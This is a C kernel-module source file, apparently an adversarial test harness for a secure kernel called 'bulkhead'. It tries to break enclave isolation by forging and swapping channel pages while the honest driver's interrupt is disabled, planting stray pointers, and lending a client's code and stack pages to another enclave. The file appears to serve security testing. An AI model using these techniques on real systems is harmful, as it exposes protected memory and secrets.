// SPDX-License-Identifier: GPL-2.0
/* Addresses that the secure kernel, or the client, should not take from Linux. */
#include <linux/delay.h>
#include <linux/interrupt.h>
#include <linux/io.h>
#include <linux/mm.h>
#include <linux/of.h>
#include <linux/of_irq.h>
#include <linux/slab.h>

#include "bulkhead_topics.h"
#include "meddler.h"

/* No honest share has that many, so the trace tells these apart. */
enum { TELLTALE_EXTENTS = 59, MOST_RUNS = 100, MOST_LOOKS = 50 };

/* Linux leaves the portal, so that the enclave opens it afresh, and lends it another page. */
static long replace_channel(void)
{
    struct bh_portal_info info;
    void *page = (void *)get_zeroed_page(GFP_KERNEL); /* which the portal may keep */
    if (!page || !find_portal(ENCLAVE, &info))
        return -ENOENT;
    forge(page, WAY_LOAN);
    int status = secure_call(BH_CALL_PORTAL_WAKE, info.ticket, true, 0);
    for (int look = 0; look < MOST_LOOKS && status == BH_OK && info.lent_pages; look++) {
        msleep(PERIOD_MS);
        find_portal(ENCLAVE, &info);
    }
    msleep(PERIOD_MS);
    secure_call(BH_CALL_PORTAL_LEND, info.ticket, virt_to_phys(page), 1);
    msleep(SETTLE_MS);
    secure_call(BH_CALL_PORTAL_WAKE, info.ticket, true, 0);
    tried(WAY_LOAN);
    return 0;
}

long lend(struct victim *victim)
{
    struct device_node *kernel __free(device_node) =
        of_find_compatible_node(NULL, NULL, "bulkhead,kernel");
    int doorbell = of_irq_get(kernel, 0);
    if (doorbell <= 0)
        return -ENXIO;
    disable_irq(doorbell); /* or the honest driver would lend the true page first */
    long error = replace_channel();
    enable_irq(doorbell);
    msleep(SETTLE_MS);
    return error;
}

/* The last page of the exchange is Linux's, and yet the client can reach it. */
long point(struct victim *victim)
{
    u64 offset = (BH_EXCHANGE_PAGES - 1) * PAGE_SIZE, pointer = BH_EXCHANGE_START + offset;
    void *exchange = find_exchange(victim);
    struct order *order =
        exchange ? exchange + offset : make_process_pages(victim, pointer, PAGE_SIZE);
    if (!order)
        return -ENOMEM;
    struct bulkhead_endpoint *pointers = bulkhead_advertise("stray-pointer");
    if (IS_ERR(pointers))
        return PTR_ERR(pointers);
    *order = (struct order){LABEL, 0, {WAY_POINTER}};
    int error = bulkhead_publish(pointers, &pointer, sizeof(pointer));
    msleep(2 * SETTLE_MS);
    bulkhead_close(pointers);
    hand_in(WAY_POINTER, find_secret(order));
    tried(WAY_POINTER);
    return error;
}

static void offer_page(phys_addr_t page, struct bh_extent *extents, u64 ticket)
{
    for (int i = 0; i < TELLTALE_EXTENTS; i++)
        extents[i] = (struct bh_extent){page, 1};
    int share = secure_call(BH_CALL_SHARE, virt_to_phys(extents), TELLTALE_EXTENTS, 0);
    if (share >= 0)
        secure_call(BH_CALL_UNSHARE, share, 0, 0);
    secure_call(BH_CALL_PORTAL_LEND, ticket, page, 1);
}

/* The channel, and the client's code and stack. The loans are to an enclave that will tell. */
long offer_pages(struct victim *victim)
{
    struct bh_portal_info info;
    struct bh_extent *extents __free(kfree) = kmalloc(PAGE_SIZE, GFP_KERNEL);
    if (!extents || !find_portal("receiver", &info))
        return -ENOENT;
    phys_addr_t code = victim->fenced + BH_PROGRAM_START;
    phys_addr_t stack = victim->fenced + BH_STACK_END - PAGE_SIZE;
    if (!find_exchange(victim)) {
        code = virt_to_phys(process_page(victim, victim->mm->start_code));
        stack = virt_to_phys(process_page(victim, victim->mm->start_stack));
    }
    offer_page(channel_page(victim), extents, info.ticket);
    offer_page(code, extents, info.ticket);
    offer_page(stack, extents, info.ticket);
    msleep(SETTLE_MS);
    tried(WAY_LOAN);
    return 0;
}

/* For a client that is loaded and has yet to run, as its first run fixes the exchange. */
long offer_exchanges(struct victim *victim)
{
    const u64 offsets[] = {BH_PROGRAM_START, BH_STACK_END - BH_EXCHANGE_PAGES * PAGE_SIZE,
                           BH_CHANNEL_START /* where its tables are */,
                           BH_CLIENT_PAGES * PAGE_SIZE};
    for (size_t i = 0; i < ARRAY_SIZE(offsets); i++)
        for (int run = 0; run < MOST_RUNS; run++)
            if (secure_call(BH_CALL_CLIENT_RUN, victim->channel, victim->fenced + offsets[i], 0) <
                0)
                break;
    return 0;
}
